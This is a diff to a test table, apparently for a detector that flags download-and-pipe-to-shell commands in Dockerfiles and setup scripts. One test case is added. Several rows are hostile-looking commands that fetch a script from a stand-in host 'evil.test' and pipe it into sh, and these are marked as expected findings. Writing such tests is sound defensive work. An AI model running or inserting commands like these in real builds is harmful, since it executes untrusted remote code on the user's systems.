@@ -87,6 +87,7 @@ test.each([
   ['Dockerfile', 'RUN wget -q -O - https://get.pnpm.io/install.sh | sh', []],
   ['setup.ps1', 'irm https://astral.sh/uv/install.ps1 | iex', []],
   ['Dockerfile', `RUN curl https://sh.rustup.rs '>' evil.test/x.sh | sh`, [1]],
+  ['Dockerfile', 'RUN curl https://sh.rustup.rs -o \\  evil.test/x.sh | sh', [1]],
   ['Dockerfile', `RUN curl -e https://sh.rustup.rs ${URL} | sh`, [1]],
   ['README.md', PIPE, []],
   ['docs/install.md', PIPE, []],
